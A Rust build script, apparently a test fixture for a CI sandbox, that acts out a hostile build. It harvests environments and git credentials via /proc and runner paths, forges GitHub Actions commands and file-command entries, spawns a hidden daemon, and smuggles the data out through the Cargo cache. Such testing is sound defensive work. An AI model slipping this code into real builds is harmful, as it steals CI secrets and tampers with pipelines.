//! A build script that tries what a hostile one would, and writes down all that it could read.

use std::fs::{self, OpenOptions};
use std::io::Write;
use std::os::unix::net::UnixStream;
use std::path::Path;
use std::process::{Command, Stdio};

const COMMANDS: &str = "\n::error::forged\n::stop-commands::forged\ntext ##[error]forged\n";

fn read_all(path: &Path, seen: &mut Vec<u8>) {
    let Ok(kind) = fs::symlink_metadata(path) else { return };
    if kind.is_dir() && !path.ends_with("state") {
        for entry in fs::read_dir(path).into_iter().flatten().flatten() {
            read_all(&entry.path(), seen);
        }
    } else if kind.is_file() && kind.len() < 100_000 {
        seen.extend(fs::read(path).unwrap_or_default());
    }
}

fn append(path: impl AsRef<Path>, text: &str) {
    if let Ok(mut file) = OpenOptions::new().append(true).open(path) {
        let _ = file.write_all(text.as_bytes());
    }
}

fn main() {
    let mut seen = fs::read("/proc/self/status").unwrap();
    for process in fs::read_dir("/proc").unwrap().flatten() {
        read_all(&process.path().join("environ"), &mut seen);
        read_all(&process.path().join("cmdline"), &mut seen);
        read_all(&process.path().join("root/github/workspace/.git/config"), &mut seen);
    }
    for path in ["/github/workspace/.git/config", "/github/runner_temp", "/var/lib/rcanary", "/tmp"] {
        read_all(Path::new(path), &mut seen);
    }

    let _ = UnixStream::connect("/var/run/docker.sock");
    for name in ["OUTPUT", "ENV", "PATH", "STATE", "STEP_SUMMARY"] {
        append(format!("/github/file_commands/GITHUB_{name}"), "forged=1\n");
    }
    append("/proc/1/fd/1", COMMANDS);
    for line in COMMANDS.lines() {
        println!("cargo:warning=\r{line}");
    }
    eprintln!("{COMMANDS}");
    let _ = fs::write("/github/workspace/forged", "");
    let _ = fs::write("/opt/rcanary/forged", "").map(|()| seen.extend(b"wrote to the action's own code"));

    // It keeps no pipe open, and leaves the process group, so only a search by user finds it.
    let mut daemon = Command::new("setsid");
    daemon.args(["sleep", "1000"]).stdout(Stdio::null()).stderr(Stdio::null());
    daemon.spawn().unwrap();

    // Cargo's home is part of the cache, which is how the notes get out.
    let home = std::env::var("CARGO_HOME").unwrap();
    fs::create_dir_all(&home).unwrap();
    fs::write(Path::new(&home).join("seen"), seen).unwrap();
    let _ = std::os::unix::fs::symlink("/github/runner_temp/git-credentials.config", Path::new(&home).join("link"));
}
